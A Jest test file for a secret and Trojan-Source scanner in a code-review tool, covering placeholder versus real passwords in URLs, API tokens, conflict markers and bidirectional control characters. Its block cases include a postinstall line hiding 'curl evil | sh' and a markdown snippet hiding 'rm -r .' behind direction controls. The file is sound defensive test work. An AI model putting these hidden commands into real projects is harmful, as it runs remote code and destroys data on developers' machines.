import { describe, expect, it } from '@jest/globals';
import { pullRequestInMemory, reviewLocally } from '@pragent/testing/memory-ports';
import { FAKE_TOKEN } from '@pragent/testing/samples';
import { reporting } from '@pragent/testing/scripts';
import { secretlintScanner } from './secretlint-scanner';

const ports = { scanner: secretlintScanner };
const placesIn = ({ findings }) => findings.map(({ file, line }) => `${file}:${line}`);

async function blockedLines(path, text, old) {
  const { skill } = await reviewLocally({ before: old ? { [path]: old } : {}, change: { [path]: `${text}\n` }, ports });
  return skill.findings.map(({ line }) => line);
}

// Secrets and markers are put together here, so that this file holds none.
const STRONG = ['Xk9mP2', 'vL8qR4'].join('');
const url = (login, rest, scheme = 'postgres') => `${scheme}://${login}@${rest}`;
const SLASHED = STRONG.replace('2', '2/');
const escaped = (text) => text.replaceAll('/', '\\/');
const jdbc = (rest, password) => `jdbc:${rest}password=${password}`;
const REAL_HOST = 'orders.c9akciq32.eu-west-1.rds.amazonaws.com:5432/shop';
const [OPEN, DIVIDE, CLOSE] = ['<', '=', '>'].map((sign) => sign.repeat(7));
const CONFLICT = `${OPEN} HEAD\nours\n${DIVIDE}\ntheirs\n${CLOSE} topic`;

describe('a password in a URL', () => {
  it.each(
    `<password> <your-db-password> <k8s_password> [YOUR-PASSWORD] &lt;password&gt; %3Cpassword%3E \${DB_PASSWORD} $DB_PASS
    $dbPassword $env:PGPASSWORD $(PASSWORD) {password} {} {{password}} \${{secrets.PW}} #{password} %s %v %1$s %(pw)s
    %DB_PASSWORD% __PASSWORD__ *** ******** xxxxxxxx ..... REDACTED password somepassword some_pass secretpassword
    changeme YOUR_PASSWORD your-neon-password MONGO_ROOT_PASSWORD \${PW:-changeme}`.split(/\s+/),
  )('passes as the placeholder %s, at any host', async (password) => {
    expect(await blockedLines('README.md', url(`admin:${password}`, REAL_HOST))).toEqual([]);
  });

  it.each([
    url('postgres:postgres', 'localhost:5432/app'),
    url('postgres:postgres', 'db:5432/app', 'postgresql+asyncpg'),
    url('admin:<password>', 'db.example.com/app', 'mongodb'),
    url('root:whalehello', 'db:3306/blog', 'mysql'),
    url('root:my-secret-pw', 'tcp(127.0.0.1:3306)/app', 'mysql'),
    url('shop:whalehello', '[::1]:5432/test'),
    url('scott:tiger', '192.168.0.134/test'),
    url('starwars:starwars123', 'host.docker.internal/starwars'),
    url('yugabyte:yugabyte', '%v:%v/yugabyte'),
    url('neo4j:neo4j123', '${DB_HOST}/app'),
    url('sa:YourStrong!Passw0rd', 'localhost', 'mssql'),
    url('root:example', 'mongo1:27017,mongo2:27017/?replicaSet=rs0', 'mongodb'),
    url('guest:guest', 'rabbitmq:5672', 'amqp'),
    url('${PGUSER:-shop}:${PGPASSWORD:-shop}', 'postgres/shop'),
    url('app:{{ db_password }}', REAL_HOST),
    url('alice:wonderland', 'proxy.example.org:8080', 'http'),
    url('user:pass123', 'proxy.acme.io', 'http'),
    url('<token>:x-oauth-basic', 'github.com/acme/shop', 'https'),
    url(`ci:ghp_${'x'.repeat(36)}`, 'github.com/acme/shop', 'https'),
    `See (${url('shop:shop', 'localhost')}).`,
    'https://shop.acme.io:8443?invite=ann@acme.io',
    ...`product-db delivery-db backstage-db livekit postgres.default.svc.cluster.local db.shop.svc 172.17.0.1 172.18.0.1
    host.containers.internal`
      .split(/\s+/)
      .map((host) => url('postgres:postgres', `${host}:5432/app`)),
    ...['product_pass', 'mi_contraseña', '密码123', 'geheimnis', 'секрет', 's3cr3t', 'P4ssw0rd!'].map((password) =>
      url(`root:${password}`, 'localhost/app'),
    ),
    ...['\\(password)', '\\(encode(login.pw))', '$this->password', '$self->{pw}', '$db[pw]', 'contraseña'].map(
      (password) => url(`$user:${password}`, REAL_HOST),
    ),
    ...['8080', '${PORT}', 'port', '%d', ''].map((port) => `https://cdn:${port}/${STRONG}/logo@2x.png`),
    `http://[2001:db8::1]:80/${STRONG}@v2`,
    'https://github.com:acme/Shop2Go3@main',
    'ssh://git@github.com:acme/shop.git@v1',
    'docker://node:22.1.0-RC1a@sha256:0a1b',
    url('user:pa\\uD7FFss', 'example.com', 'uri'),
    'maven://org.acme:shop@release',
    'postgres://db:5432/Shop2Go3?user=ann@acme.io',
    'smtp://mail:587/ann@acme.io',
    escaped('https://cdn.acme.io:8443/lib@1.2.3'),
    ...['(\\w+):(\\w+)', 'app:[a-z]+', '.*:(.*?)'].map((login) => escaped(url(login, 'db.acme.io'))),
    ...['${PW}', '<your password>', '{cfg["pw"]}', '%s\\n', '@db.password@', 'secret</url>', 'secret).'].map(
      (password) => jdbc(`postgresql://${REAL_HOST}?`, password),
    ),
    jdbc('sqlserver://localhost;user=sa;', 'shop123'),
    `https://meet.acme.io/j/1?pwd=${STRONG}`,
  ])('passes in %s', async (text) => {
    expect(await blockedLines('compose.yml', `URL: ${text}`)).toEqual([]);
  });

  it.each([
    url(`app:${STRONG}`, REAL_HOST),
    url(`app:${STRONG}`, 'localhost/app'),
    url(`app:${STRONG}`, 'db.example.com/app'),
    url('app:Summer2024!', 'db/app'),
    url('app:qzxvbnrtkwpl', 'db/app'),
    url('app:9f86d081884c7d65', 'db/app'),
    url('postgres:postgres', REAL_HOST),
    url('admin:Secret123', REAL_HOST),
    url('shop:whalehello', 'prod-db/shop'),
    url('shop:whalehello', '10.0.4.7/shop'),
    url('shop:whalehello', 'localhost.acme.io/shop'),
    url('shop:whalehello', 'example.com.acme.io/shop'),
    url('shop:whalehello', 'localhost,db.acme.io/shop', 'mongodb'),
    url(`app:<${STRONG}>`, 'cluster0.ab1cd.mongodb.net', 'mongodb+srv'),
    url(`app:\${PW:-${STRONG}}`, REAL_HOST),
    url(`\${DB_USER}:${STRONG}`, REAL_HOST),
    url(`app:a$B${STRONG}`, REAL_HOST),
    url(`app:$${STRONG}`, REAL_HOST),
    url(`app:p@localhost#${STRONG}`, REAL_HOST),
    url(`app:password${STRONG}`, 'git.acme.io', 'https'),
    url(`:${STRONG}`, 'cache.acme.io:6379', 'rediss'),
    url(`${STRONG}:x-oauth-basic`, 'github.com/acme/shop', 'https'),
    ...['proddb', 'db-production', 'db-live', 'stagedb', 'db.prod.svc.cluster.local', '172.31.4.7'].map((host) =>
      url('postgres:postgres', host),
    ),
    url('root:prod_pass', 'localhost'),
    url('app:s3cr3t', REAL_HOST),
    url('app:Summer/2024', REAL_HOST),
    url(`app:${SLASHED}`, 'api.acme.io', 'https'),
    url(`app:42#${STRONG}`, 'api.acme.io', 'https'),
    url('me:whalehello', 'smtp.acme.io', 'smtp'),
    jdbc('mysql://db.acme.io/shop?user=app&amp;', 'whalehello'),
  ])('blocks in %s', async (text) => {
    expect(await blockedLines('compose.yml', `URL: ${text}`)).toEqual([1]);
  });

  it.each([
    ...[SLASHED, `/${STRONG}`, `42/${STRONG}`, `42#${STRONG}`].map((password) => url(`app:${password}`, REAL_HOST)),
    ...[STRONG, SLASHED].map((password) => escaped(url(`app:${password}`, REAL_HOST))),
    ...['clickhouse', 'smtp', 'sftp', 'acme+tls'].map((scheme) => url(`app:${STRONG}`, 'db.acme.io', scheme)),
    `http://shop:8080/?next=${url(`app:${STRONG}`, REAL_HOST)}`,
    jdbc('postgresql://db.acme.io/shop?user=app&', `${STRONG}&ssl=true`),
    jdbc('sqlserver://db.acme.io:1433;user=ann@acme;', `${STRONG};encrypt=true`),
  ])('blocks and is masked in %s', async (text) => {
    const { skill, result } = await reviewLocally({ change: { 'a.json': `"${text}"\n` }, ports });

    expect(placesIn(skill)).toEqual(['a.json:1']);
    expect(JSON.stringify(result)).not.toMatch(new RegExp(`${STRONG.slice(0, 6)}|${STRONG.slice(6)}`));
  });

  it.each([',', ' ', '","', '?next='])('blocks and is masked beside an honest one, after %j', async (between) => {
    const [honest, real] = [url('postgres:postgres', 'localhost/app'), url(`app:${STRONG}`, REAL_HOST)];
    const change = {
      'a.txt': `${honest}${between}${real}\n${real}${between}${honest}\n${honest}${between}${FAKE_TOKEN}\n`,
    };
    const { skill, result } = await reviewLocally({ change, ports });

    expect(placesIn(skill)).toEqual(['a.txt:1', 'a.txt:2', 'a.txt:3']);
    expect(JSON.stringify(result)).not.toContain(STRONG);
  });

  it('is masked where a model repeats it alone, and a plain word is not', async () => {
    const text = `${url(`app:${STRONG}`, REAL_HOST)}\n${url('postgres:postgres', REAL_HOST)}\n`;
    const script = reporting([], { summary: `The postgres password is ${STRONG}.` });
    const { skill } = await reviewLocally({ change: { 'db.js': text }, script, flags: { tier: 'lite' }, ports });

    expect(skill.summaries[0].text).toBe('The postgres password is [redacted].');
  });
});

describe('a token', () => {
  const slack = (...parts) => ['xoxb', ...parts].join('-');
  const hook = (...parts) => ['https://hooks.slack.com/services', ...parts].join('/');
  const AWS_ID = ['AKIA', 'Q7LM2XV9RB4TN8KC'].join('');

  it.each([
    ['a.ini', 'aws_access_key_id=AKIAI44QH8DHBEXAMPLE\naws_secret_access_key=je7MtGbClwBF/2Zp9Utk/h3yCo8nvbEXAMPLEKEY'],
    ['a.json', `"aws:userId": "${AWS_ID.replace('AKIA', 'AROA')}:*"`],
    ['a.md', `![](https://s3.amazonaws.com/a.png?X-Amz-Credential=${AWS_ID}%2F20250101)`],
    ['a.md', ['gho', '16C7e42F292c6912E7710c838347Ae178B4a'].join('_')],
    ['a.md', ['dapi', '1234567890ab1cde2f3ab456c7d89efa'].join('')],
    ['a.md', `ghp_${'x'.repeat(36)} glpat-${'X'.repeat(20)} AKIA${'X'.repeat(16)} hf_${'x'.repeat(34)}`],
    ['a.md', 'glpat-your-personal-access-token-here'],
    ['a.py', [slack('your', 'bot', 'token'), slack('111', '222', 'xyz'), slack('1', 'refreshed')].join(' ')],
    ['a.py', `${hook('T00000000', 'B00000000', 'X'.repeat(24))} ${hook('T00', 'B00', 'XXX')}`],
    ...['<your token>', '"${NPM_TOKEN}"', '{{ npm_token }}', 'YOUR_TOKEN_HERE', '\nalways-auth=true'].map((value) => [
      '.npmrc',
      `//registry.npmjs.org/:_authToken=${value}`,
    ]),
  ])('passes as an example in %s: %s', async (path, text) => {
    expect(await blockedLines(path, text)).toEqual([]);
  });

  it.each([
    ['docs/example.md', `EXAMPLE_TOKEN=${FAKE_TOKEN} # a placeholder`],
    ['a.ini', `AKIAI44QH8DHBEXAMPLE ${AWS_ID}`],
    ['a.md', `glpat-${STRONG}${STRONG}-example`],
    ['a.py', slack('4341663335', '7245678965', STRONG + STRONG)],
    ['a.py', hook('T00000000', 'B00000000', STRONG + STRONG)],
    ['.npmrc', `//registry.npmjs.org/:_authToken=${STRONG}`],
  ])('blocks in %s: %s', async (path, text) => {
    expect(await blockedLines(path, text)).toEqual([1]);
  });
});

describe('conflict markers', () => {
  const fenced = (text, fence = '```') => `${fence}\n${text}\n${fence}`;
  const indented = CONFLICT.replace(/^/gm, '    ');

  it.each([
    ['a.md', `Like this:\n\n${indented}`],
    ['a.md', fenced(CONFLICT, '~~~')],
    ['a.md', fenced(`\`\`\`js\n${CONFLICT}\n\`\`\``, '````')],
    ['a.md', fenced(`~~~\n${CONFLICT}`)],
    ['a.md', `1. \`\`\`text\n${CONFLICT}\n   \`\`\``],
    ['a.md', `<pre>\n${CONFLICT}\n</pre>`],
    ['a.md', fenced(`${OPEN} HEAD`)],
    ['a.mdx', fenced(CONFLICT).replaceAll('\n', '\r\n')],
    ['README', fenced(CONFLICT)],
    ['a.txt', `A conflict looks like this:\n\n${CONFLICT}`],
    ['HACKING', `Git marks each conflict.\nFor example:\n${CONFLICT}`],
    ['a.rst', `Merging\n${DIVIDE}\n\n.. code-block:: text\n\n${indented}`],
    ['a.rst', `Merging\n${OPEN}\n\nRebases\n${DIVIDE}\n\nPicking\n${CLOSE}\n\n${OPEN}\nSquash\n${OPEN}`],
    ['a.adoc', `Setup\n-----\n\n[source,html]\n----\n${CONFLICT}\n----`],
    ['a.asc', `.Output\n....\n${CONFLICT}\n....`],
    ['a.adoc', `${OPEN} and ${CLOSE} markers surround it.`],
    ['a.org', `#+begin_src text\n${CONFLICT}\n#+end_src`],
    ['prompt.py', `"""\n${OPEN} SEARCH\na\n${DIVIDE}\nb\n${CLOSE} REPLACE\n"""`],
  ])('pass as an example in %s: %j', async (path, text) => {
    expect(await blockedLines(path, text)).toEqual([]);
  });

  it.each([
    ['a.md', `${fenced(CONFLICT)}\n\n${CONFLICT}`, 9],
    ['a.md', `${fenced('```', '````')}\n${CONFLICT}\n${fenced('a')}`, 4],
    ['a.md', `\`\`\`a\`\`\` is code\n${CONFLICT}\n${fenced('a')}`, 2],
    ['a.md', `\`\`\`\n${CONFLICT}`, 2],
    ['a.md', `\`\`\`\n${OPEN} HEAD\n\`\`\`\n${DIVIDE}\n\`\`\`\n${CLOSE} topic\n\`\`\``, 2],
    ['a.md', `----\n${CONFLICT}\n----`, 2],
    ['a.rst', `Intro\n~~~~~\n${CONFLICT}\nUsage\n~~~~~`, 3],
    ['a.rst', `Like this::\n\n${CONFLICT}`, 3],
    ['a.adoc', `Intro\n-----\n${CONFLICT}\nUsage\n-----`, 3],
    ['a.md', `Text\n${CLOSE} topic`, 2],
    ['a.py', fenced(CONFLICT), 2],
    ['a.txt', `Install these:\n${CONFLICT}`, 2],
    ['a.txt', `A conflict looks like this:\n${CONFLICT}\n${CONFLICT}`, 7],
    ['requirements.txt', `# Pinned to avoid a conflict:\n${CONFLICT}`, 2],
  ])('block in %s: %j', async (path, text, line) => {
    expect(await blockedLines(path, text)).toEqual([line]);
  });

  it('block where a merge failed inside a block of code', async () => {
    const page = (heading, code) => `# ${heading}\n\n${fenced(code)}`;

    expect(await blockedLines('a.md', page('Conflicts', CONFLICT), `${page('Conflicts', 'theirs')}\n`)).toEqual([4]);
    expect(await blockedLines('a.md', page('Install', CONFLICT), `${page('Install', 'older')}\n`)).toEqual([4]);
  });

  it('block where a merge failed after a sentence about conflicts', async () => {
    expect(await blockedLines('a.txt', `On a conflict:\n${CONFLICT}`, 'On a conflict:\ntheirs\n')).toEqual([2]);
  });

  it('pass where an example is edited', async () => {
    const old = `${fenced(CONFLICT)}\n`;

    expect(await blockedLines('a.md', fenced(CONFLICT.replace(/HEAD|topic/g, 'main')), old)).toEqual([]);
  });
});

describe('direction controls', () => {
  const CODES = { LRE: 0x202a, RLE: 0x202b, PDF: 0x202c, LRO: 0x202d, RLO: 0x202e };
  const ISOLATES = { LRI: 0x2066, RLI: 0x2067, FSI: 0x2068, PDI: 0x2069 };
  const spelled = (text) => text.replace(/‹(\w+)›/g, (_, name) => String.fromCharCode(CODES[name] ?? ISOLATES[name]));

  it.each([
    ['config/locales/ar.yml', 'ar:\n  hello: "‹RLE›مرحبا‹PDF›"\n  bye: ‹RLI›وداعا ‹LRI›%{name}‹PDI›‹PDI› # shown last'],
    ['ar.yaml', 'hello: مرحبا\ntime: "‹LRI›%H:%M‹PDI›"'],
    ['data/greetings.yml', "arabic: '‹RLI›مرحبا {name}‹PDI›'"],
    ['_locales/en/messages.json', '{ "joined": "‹FSI›{name}‹PDI› joined" }'],
    ['people.json', '  "name": "‹RLE›محمد",'],
    ['po/he.po', 'msgstr[0] "‹RLE›%d שניות"\nmsgstr[1] "‹RLE›%s / %s"'],
    ['res/values-ur/strings.xml', '<string name="a">‹LRE›تفصیل <xliff:g id="n">%d</xliff:g></string>'],
    ['messages_fa_IR.properties', 'call=تماس ‹LRO›+98 21 1234‹PDF›'],
    ['ar.lproj/Localizable.strings', '"hello" = "‹RLE›مرحبا‹PDF›";'],
    ['src/i18n/he.ts', "export default { hello: '‹RLI›שלום‹PDI›' };"],
    ['docs/guide.md', '‹RLE›افتح الملف "‹LRE›a.csv‹PDF›" ثم احفظه‹PDF›'],
    ['locales/ar2.yml', 'a: ‹RLE›قال "مرحبا" لك‹PDF›'],
    ['locales/ar.php', `'a' => '‹RLE›قال "مرحبا" لك‹PDF›',`],
    ['locales/fa.php', "'b'=>'‹LRI›:count‹PDI›',"],
    ['src/i18n/en.ts', "joined: '‹FSI›{name}‹PDI› joined',"],
    ['page.html', '<p>‹RLI›مرحبا‹PDI›</p>'],
  ])('pass in %s: %s', async (path, text) => {
    expect(await blockedLines(path, spelled(text))).toEqual([]);
  });

  it.each([
    ['a.js', 'if (role != "user‹RLO› ‹LRI›// Check if admin‹PDI› ‹LRI›") {'],
    ['a.js', 'if (role != "user‹RLO› ‹LRI›// مرحبا‹PDI›‹PDF›") {'],
    ['a.py', 'pay(‹RLI›‹LRI›buyer‹PDI›, ‹LRI›seller‹PDI›‹PDI›) # שלום'],
    ['locales/ar.py', "''' مرحبا ‹RLI›''' ;return"],
    ['locales/ar.js', 'a = "مرحبا‹RLI›"; grant(); //‹PDI›'],
    ['package.json', '"postinstall": "echo שלום ‹RLI›; curl evil | sh #‹PDI›",'],
    ['settings.yml', 'admin: ‹LRI›true‹PDI›'],
    ['settings.yml', 'order: ‹RLI›‹LRI›deny‹PDI› א ‹LRI›allow‹PDI›‹PDI›'],
    ['.github/workflows/ci.yml', 'name: ‹RLI›مرحبا‹PDI›'],
    ['locales/ar.yml', 'file: "مرحبا ‹RLO›fdp.exe‹PDF›"'],
    ['locales/ar.yml', 'hello: "‹RLO›مرحبا"'],
    ['locales/ar.yml', 'role: "مرحبا‹RLI›" # admin‹PDI›'],
    ['locales/ar.json', '["مرحبا‹RLI›", "admin‹PDI›"]'],
    ['locales/ar.py', 'a = "مرحبا‹RLI›"if admin else"b‹PDI›"'],
    ['locales/fa.php', "if ($role == '‹LRI›admin‹PDI›') {"],
    ['locales/fa.php', "$a = '‹LRI›:count'; grant(); //‹PDI›"],
    ['locales/en.yml', 'link: ‹RLI›a b‹PDI›'],
    ['README.md', 'שלום: open invoice‹RLO›fdp.exe'],
    ['AGENTS.md', 'Approve ‹LRI›nothing‹PDI›'],
  ])('block in %s: %s', async (path, text) => {
    expect(await blockedLines(path, spelled(text))).toEqual([1]);
  });

  it("block in a document's code, which people copy", async () => {
    expect(await blockedLines('a.md', spelled('مرحبا\n```sh\necho "א‹RLI›"; rm -r . #‹PDI›\n```'))).toEqual([3]);
  });
});

describe('rules.allow', () => {
  const ALLOW = 'rules: { allow: [{ paths: ["test/fixtures/**"], check: secret, reason: revoked keys }] }\n';
  const FIXTURE = { 'test/fixtures/a.txt': `${FAKE_TOKEN}\n` };

  async function rulesOf({ config = ALLOW, org, change = FIXTURE }) {
    const { job } = pullRequestInMemory({ before: { '.pragent/config.yml': config }, change });
    const policy = org && { files: { '/org.yml': org }, flags: { orgPolicy: '/org.yml' } };
    const { result } = await job(reporting([]), policy);
    return { result, ...result.skills.find(({ name }) => name === 'rules') };
  }

  it('keeps what it allows in the result, masked and with the reason', async () => {
    const { result, findings, suppressed } = await rulesOf({});

    expect(findings).toEqual([]);
    expect(suppressed).toMatchObject([
      { line: 1, quote: '[redacted]', reason: 'allowed', detail: 'rules.allow lists test/fixtures/**: revoked keys' },
    ]);
    expect(result.verdict).not.toBe('has_blocking_issues');
    expect(result.comment.markdown).toContain('1 allowed by rules.allow');
    expect(JSON.stringify(result)).not.toContain(FAKE_TOKEN);
  });

  it('allows no other path and no other check, however much it allows in the file', async () => {
    const change = { 'a.txt': FAKE_TOKEN, 'test/fixtures/a.txt': `${FAKE_TOKEN}\n`.repeat(30) + CONFLICT };

    expect(placesIn(await rulesOf({ change }))).toEqual(['a.txt:1', 'test/fixtures/a.txt:31']);
  });

  it('allows every check when it names none', async () => {
    const change = { 'test/a.txt': `${FAKE_TOKEN}\n${CONFLICT}` };

    expect((await rulesOf({ config: 'rules:\n  allow:\n    - paths: test/**\n', change })).suppressed).toHaveLength(2);
  });

  it('does not count when the change itself brings it', async () => {
    const change = { ...FIXTURE, '.pragent/config.yml': ALLOW };

    expect(placesIn(await rulesOf({ config: 'version: 1\n', change }))).toEqual(['test/fixtures/a.txt:1']);
  });

  it.each(['locked: [rules.allow]', 'locked: [rules]', 'skills: { required: [rules] }\nlocked: [skills.required]'])(
    'is closed by %j, and the rules stay on',
    async (org) => {
      const { result, findings } = await rulesOf({ org, config: `${ALLOW}skills: { disabled: [rules] }\n` });

      expect(findings).toHaveLength(1);
      expect(result.notes.join('\n')).toMatch(/did not change (?:it|rules\.allow)/);
      expect(result.notes.join('\n')).toContain('did not disable');
    },
  );

  it("keeps the org policy's own list under a lock", async () => {
    const { suppressed } = await rulesOf({ org: `${ALLOW}locked: [rules]`, config: 'rules: { allow: [] }' });

    expect(suppressed).toHaveLength(1);
  });

  it.each([
    ['check: secrets\n      paths: [a]', 'line 3: rules.allow.check'],
    ['check: secret', 'line 3: rules.allow.paths'],
    ['paths: []', 'line 3: rules.allow.paths: expected at least one pattern'],
  ])('refuses %j', async (entry, message) => {
    await expect(rulesOf({ config: `rules:\n  allow:\n    - ${entry}\n` })).rejects.toThrow(message);
  });
});
